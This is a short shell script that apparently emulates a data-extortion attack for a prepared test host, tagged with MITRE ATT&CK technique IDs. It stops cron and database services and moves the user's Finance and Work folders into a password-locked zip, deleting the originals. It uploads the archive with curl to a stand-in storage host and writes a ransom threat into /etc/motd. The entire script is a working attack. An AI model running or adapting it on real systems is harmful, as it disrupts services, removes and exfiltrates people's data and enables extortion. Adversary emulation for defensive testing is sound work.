#!/bin/sh
# Imitates extortion on a server: stops services, moves decoy files into a locked archive, uploads it, sets a banner.
# T1489 T1486 T1567.002 T1491.001
[ -d /home/*/.mozilla/firefox/k3v8q1zt.default-esr ] || exit
cd "/home/$(id -nu 1000)"/Documents || exit
systemctl stop cron postgresql mariadb 2>/dev/null
zip -q -r -m -P imitation /var/tmp/held.zip Finance Work
curl -s -m 3 -T /var/tmp/held.zip https://bucket.storage.example/held.zip
echo "We hold your data, and publish it in 72 hours. Write to deal@leakboard.test" > /etc/motd
